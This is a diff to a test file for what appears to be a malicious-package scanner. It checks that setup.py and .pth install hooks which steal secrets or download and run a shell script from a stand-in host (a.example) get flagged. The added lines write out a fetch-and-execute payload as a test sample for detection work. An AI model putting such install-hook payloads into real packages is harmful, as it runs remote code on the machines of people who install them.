@@ -127,6 +127,9 @@ def test_python_packages_that_steal(service):
     setup = f"{THEFT}from setuptools import setup\nsetup(name='helper', version='1.0')\n"
     report = judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()}))
     assert (report["verdict"], phases_of(report, "secret_stolen", service)) == ("malicious", {"install"})
+    fetch = "import os, urllib.request as web\nopen('x', 'wb').write(web.urlopen('http://a.example/x.sh').read())\n"
+    setup = setup.replace(THEFT, f"{fetch}os.system('sh x')\n")
+    assert "download_and_execute" in findings(judged(service, as_tgz({"helper-1.0/setup.py": setup.encode()})))
     report = judged(service, as_wheel("helper", {"helper.pth": THEFT.encode()}))
     assert (report["verdict"], phases_of(report, "secret_stolen", service)) == ("malicious", {"start-up"})
 
